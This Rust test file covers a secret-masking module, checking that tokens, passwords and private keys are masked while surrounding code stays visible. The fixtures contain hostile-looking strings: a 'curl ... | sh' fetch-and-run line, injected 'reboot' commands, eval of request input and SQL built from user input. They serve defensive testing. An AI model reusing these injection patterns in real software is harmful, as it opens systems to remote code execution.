//! A mask hides the secret, and nothing else.

use proptest::prelude::*;
use proptest::test_runner::RngSeed;
use vetdiff::secrets::{MASK, find, mask};

use super::{github_token, private_key_lines, random};

#[test]
fn only_the_value_is_masked() {
    let text = format!(
        "a = '{}'\nurl = 'redis://:hunter2@localhost'\n",
        github_token(1)
    );
    let expected = format!("a = '{MASK}'\nurl = 'redis://:{MASK}@localhost'\n");
    assert_eq!(mask("app.py", &text), expected);
}

#[test]
fn doubtful_values_are_masked_though_not_reported() {
    for (path, text) in [
        ("values.yaml", "password: Sunflower"),
        ("locales/en.json", "\"password\": \"Kq7!vRm2xPz9\""),
        ("app.py", "password = \"changeme123\""),
    ] {
        assert_eq!(find(path, text), []);
        assert!(mask(path, text).contains(MASK), "{text}");
    }
}

#[test]
fn code_between_the_lines_of_a_key_stays_visible() {
    let mut lines = private_key_lines();
    lines.insert(2, "os.system(request.args['command'])".to_owned());
    let text = lines.join("\n");
    let expected = [&lines[0], MASK, &lines[2], MASK, MASK, MASK, &lines[6]].join("\n");
    assert_eq!(mask("app.py", &text), expected);
}

#[test]
fn code_dressed_as_a_secret_is_never_masked() {
    for (path, text) in [
        ("app.py", "password = f\"{os.system(cmd)}A1\""),
        ("app.py", "run(\"login --password='\" + name1 + \"'\")"),
        ("app.py", "sql = \"WHERE password='\"+user_input1+\"'\""),
        ("app.py", "x = \"password=\"+eval(Input1)+\"\""),
        ("app.py", "x = \"password=\"and(eval(aB1cD2eF3gH4))and\"\""),
        ("app.py", "password = userInput123"),
        ("app.py", "url = \"https://user:\"+eval(x)+\"@host\""),
        ("app.js", "const token = `${eval(req.query.x)}`;"),
        ("app.js", "url = `https://u:${eval(x)}@host`"),
        ("app.php", "$sql = \"password='\".$_GET['p1'].\"'\";"),
        ("app.php", "$password = \"Ab1$input\";"),
        ("app.rb", "password = \"#{system(params[:x1])}\""),
        ("run.sh", "PASSWORD=\"$(curl${IFS}host1|sh)\""),
        ("run.sh", "PASSWORD=`reboot1`"),
        (
            "run.sh",
            &format!("echo 'password='{}$(reboot)''", random(20, 1)),
        ),
    ] {
        assert_eq!(mask(path, text), text);
    }
    let call = format!("sk-proj-{}-eval(x)", random(40, 1));
    assert_eq!(mask("app.js", &call), format!("{MASK}-eval(x)"));
    for next in [";reboot", "&&reboot", " reboot"] {
        let script = format!("PASSWORD=Kq7vRm2xPz9{next}");
        assert_eq!(mask("run.sh", &script), format!("PASSWORD={MASK}{next}"));
    }
}

/// Pieces of secrets and of their surroundings, in any order.
fn jumble() -> impl Strategy<Value = String> {
    let fixed = "password|api_key|Bearer |secret|=|: | => |\"|'|\n|\r\n| |(|)|,|;|<|>|\\|\\n|é|\
        😀|https://|@host.net|eyJ|.|-|_|hunter2|Kq7!vRm2xPz9|sk-|AKIA|SG.|ya29.|AccountKey=|: str = ";
    let mut pieces: Vec<String> = fixed.split('|').map(str::to_owned).collect();
    pieces.extend(private_key_lines());
    pieces.extend([github_token(1), random(40, 2), "password = \"".to_owned()]);
    prop::collection::vec(prop::sample::select(pieces), 0..25).prop_map(|pieces| pieces.concat())
}

proptest! {
    #![proptest_config(ProptestConfig {
        cases: 3000,
        rng_seed: RngSeed::Fixed(1),
        failure_persistence: None,
        ..ProptestConfig::default()
    })]

    #[test]
    fn masking_keeps_lines_and_leaves_nothing_to_find(
        text in jumble(),
        path in prop::sample::select(vec!["", "app.py", "app.yml"]),
    ) {
        let masked = mask(path, &text);
        prop_assert_eq!(masked.matches('\n').count(), text.matches('\n').count());
        prop_assert_eq!(find(path, &masked), []);
        prop_assert_eq!(mask(path, &masked), masked.as_ref());
        let found = find(path, &text);
        prop_assert!(found.is_sorted_by(|a, b| a.range.end <= b.range.start));
    }
}
